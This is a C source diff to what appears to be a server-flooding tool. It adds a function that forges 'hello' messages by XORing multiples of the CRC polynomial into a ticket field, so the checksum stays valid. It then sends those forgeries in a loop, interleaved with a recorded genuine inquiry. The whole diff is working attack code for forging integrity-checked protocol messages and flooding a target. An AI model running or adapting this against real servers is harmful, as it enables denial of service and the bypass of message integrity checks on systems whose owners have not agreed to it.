@@ -14,7 +14,9 @@
 /* A hello's sixth byte is its kind, which has this bit if it is sealed. */
 #define KIND_OFFSET 5
 #define SEALED 0x80
+#define TICKET_OFFSET 7
 #define HELLO_SIZE 55
+#define CRC_POLYNOMIAL 0x11021U
 
 /* What the tcp cores send before a hello: their version, the kind of message, and its size. */
 #define CORE_HEADER 32
@@ -343,14 +345,24 @@ static void flood_dial(const struct actor *server, struct greeting hello)
 	close(connection);
 }
 
+/* Adds a multiple of the CRC's polynomial, so that the CRC stays right. factor is below 2^16. */
+static void change_ticket(struct greeting *hello, uint32_t factor)
+{
+	uint32_t product = 0;
+
+	for (unsigned bit = 0; bit < 16; bit++)
+		product ^= (factor & 1U << bit) * CRC_POLYNOMIAL;
+	for (unsigned i = 0; i < sizeof(product); i++)
+		hello->bytes[TICKET_OFFSET + i] ^= (uint8_t)(product >> (24 - 8 * i));
+}
+
 /* Every other dial is a recorded inquiry, and the rest are forged ones. */
 static void flood(const struct actor *server, struct greeting inquiry, size_t count)
 {
 	for (size_t i = 0; i < count; i++) {
 		struct greeting forged = inquiry;
-		uint64_t nonce = random_next();
 
-		memcpy(forged.bytes + HELLO_SIZE - sizeof(nonce), &nonce, sizeof(nonce));
+		change_ticket(&forged, (uint32_t)i + 1);
 		flood_dial(server, forged);
 		flood_dial(server, inquiry);
 	}
